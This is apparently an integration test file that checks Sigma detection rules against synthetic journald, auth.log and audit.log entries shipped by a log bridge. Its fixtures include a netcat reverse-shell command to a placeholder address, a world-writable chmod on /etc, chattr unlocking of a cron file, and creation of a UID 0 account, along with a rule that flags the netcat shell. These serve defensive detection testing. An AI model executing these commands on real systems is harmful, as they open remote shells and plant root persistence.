import { expect, test } from "bun:test";
import { writeFileSync } from "node:fs";
import { join } from "node:path";
import { jsonLines } from "../support/binary.ts";
import { configFor, TestBridge } from "../support/bridge.ts";
import { useRealGulp } from "../support/gulp.ts";
import { generateEntries, writeJournal } from "../support/journal.ts";
import { FaultProxy } from "../support/proxy.ts";
import { scratchFolder } from "../support/scratch.ts";

const hex = (text) => Buffer.from(text).toString("hex").toUpperCase();
const sudo = (command) => `   alice : PWD=/home/alice ; USER=root ; COMMAND=${command}`;

const SYSLOG = {
  forwarding: ["sshd", "error: connect_to 10.0.0.5 port 3389: failed, refused local port forward"],
  wordsApart: ["sshd", "local port 8080 refused to forward"],
  shell: ["sudo", sudo("/usr/bin/nc -e /bin/sh 192.0.2.7 4444")],
  scan: ["sudo", sudo("/usr/bin/nc -z 192.0.2.7 4444")],
  otherProgram: ["sudo", sudo("/usr/bin/sync -e /bin/sh")],
  rootAccount: ["useradd", "new user: name=toor, UID=0, GID=0, home=/root, shell=/bin/sh, from=none"],
  plainAccount: ["useradd", "new user: name=bob, UID=1000, GID=0, home=/home/bob, shell=/bin/sh, from=none"],
};

const AUDIT = {
  opens: ["EXECVE", 'argc=3 a0="chmod" a1="777" a2="/etc"'],
  unlocks: ["EXECVE", `argc=3 a0="chattr" a1="-i" a2=${hex("/etc/cron.d/my job")}`],
  locks: ["EXECVE", `argc=3 a0="chattr" a1="+i" a2=${hex("/etc/cron.d/my job")}`],
};

const RULES = {
  "a keyword of several words": {
    logsource: { product: "linux", service: "sshd" },
    detection: { keywords: ["refused local port forward"], condition: "keywords" },
    finds: SYSLOG.forwarding[1],
  },
  "an auditd record": {
    logsource: { product: "linux", service: "auditd" },
    detection: {
      selection: { type: "EXECVE", a0: "chattr", a1: "-i", "a2|endswith": "my job" },
      condition: "selection",
    },
    finds: AUDIT.unlocks[1],
  },
  "a process's creation": {
    logsource: { product: "linux", category: "process_creation" },
    detection: {
      selection: { "Image|endswith": "/nc", "CommandLine|contains": " -e /bin/sh" },
      condition: "selection",
    },
    finds: SYSLOG.shell[1].trim(),
  },
  "a phrase by field name, and an argument that is a number": {
    logsource: { product: "linux" },
    detection: { selection: { "Message|contains": "argc=3 a0=", "a1|endswith": "777" }, condition: "selection" },
    finds: AUDIT.opens[1],
  },
  "ECS names": {
    logsource: { product: "linux" },
    detection: { selection: { "event.action": "user_add", "user.target.id": 0 }, condition: "selection" },
    finds: SYSLOG.rootAccount[1],
  },
};

async function writeLogs() {
  const [journal, files] = [scratchFolder(), scratchFolder()];
  const entries = [
    ...Object.values(SYSLOG).map(([SYSLOG_IDENTIFIER, MESSAGE]) => ({ SYSLOG_IDENTIFIER, MESSAGE })),
    ...Object.values(AUDIT).map((record) => ({ _TRANSPORT: "audit", MESSAGE: record.join(" ") })),
  ];
  const stamp = (index) => ({
    __REALTIME_TIMESTAMP: 1767225600_000_000 + index,
    __MONOTONIC_TIMESTAMP: 1 + index,
    _BOOT_ID: "a".repeat(32),
  });
  await writeJournal(
    journal,
    entries.map((entry, index) => ({ ...stamp(index), ...entry })),
  );
  const write = (name, records, line) => writeFileSync(join(files, name), Object.values(records).map(line).join(""));
  write("auth.log", SYSLOG, ([program, message]) => `2026-01-01T00:00:00+00:00 web1 ${program}[7]: ${message}\n`);
  write("audit.log", AUDIT, ([type, body], serial) => `type=${type} msg=audit(1767225600.000:${serial}): ${body}\n`);
  return [{ directory: journal }, { source: "file", paths: [`${files}/*.log`] }];
}

async function search(gulp, operation_id, rule) {
  const sigmas = [Bun.YAML.stringify({ id: crypto.randomUUID(), ...rule }, null, 2)];
  const body = { sigmas, src_ids: [], q_options: { preview_mode: true } };
  return (await gulp.admin.call("POST", "/query_sigma", { operation_id, ws_id: "test" }, body)).docs;
}

test("Sigma rules find their event in the journal and in files, and no near miss", async () => {
  const gulp = await useRealGulp();
  const operation_id = await gulp.createOperation();
  const bridge = new TestBridge(configFor(gulp, await gulp.createAccount({ operations: [operation_id] })));
  for (const params of await writeLogs()) {
    const shipped = await bridge.cli("ship", "--operation", operation_id, "--params", JSON.stringify(params));
    expect(shipped).toMatchObject({ status: 0 });
  }
  await gulp.waitForEvents(operation_id, 20);

  for (const [title, { finds, ...rule }] of Object.entries(RULES)) {
    const docs = await search(gulp, operation_id, { title, ...rule });
    const found = docs.map((document) => [document["bridge.source"] === "journalctl", document.message]).sort();
    expect({ title, found }).toEqual({
      title,
      found: [false, true].map((fromJournal) => [fromJournal, expect.stringContaining(finds)]),
    });
  }
});

test("a backlog's later chunks go with less mapping, and are stored and found like the first", async () => {
  const gulp = await useRealGulp();
  const [operation, directory] = [await gulp.createOperation(), scratchFolder()];
  const entries = [...generateEntries({ count: 8000, boots: 1 })];
  Object.assign(entries[6500], { SYSLOG_IDENTIFIER: "useradd", MESSAGE: SYSLOG.rootAccount[1] });
  await writeJournal(directory, entries);
  const proxy = await FaultProxy.start(gulp.url);
  const isWhole = new Map();
  proxy.fault = ({ route, body }) => {
    if (route === "/ingest_raw") isWhole.set(body, body.includes('"user.target.id":{"ecs"'));
  };
  const bridge = new TestBridge(
    configFor(proxy, await gulp.createAccount({ operations: [operation] }), { max_batch_size: 1000 }),
  );
  const params = ["--params", JSON.stringify({ directory })];
  expect(await bridge.cli("ship", "--operation", operation, ...params)).toMatchObject({ status: 0 });
  const wasWhole = (serial) => [...isWhole].find(([body]) => body.includes(`"extra.SERIAL_i":${serial}}`))[1];
  expect([wasWhole(100), wasWhole(6499), wasWhole(6500)]).toEqual([true, false, false]);

  const stored = new Map((await gulp.waitForEvents(operation, 8000)).map((event) => [event["extra.SERIAL_i"], event]));
  const previewed = jsonLines((await bridge.cli("preview", ...params)).stdout);
  for (const { "@timestamp": _, "bridge.context": __, ...fields } of [
    ...previewed.slice(0, 200),
    ...previewed.slice(6400, 6600),
  ]) {
    expect(stored.get(fields["extra.SERIAL_i"])).toMatchObject(fields);
  }
  const { finds, ...rule } = RULES["ECS names"];
  expect(await search(gulp, operation, { title: "ECS names", ...rule })).toMatchObject([{ message: finds }]);
});
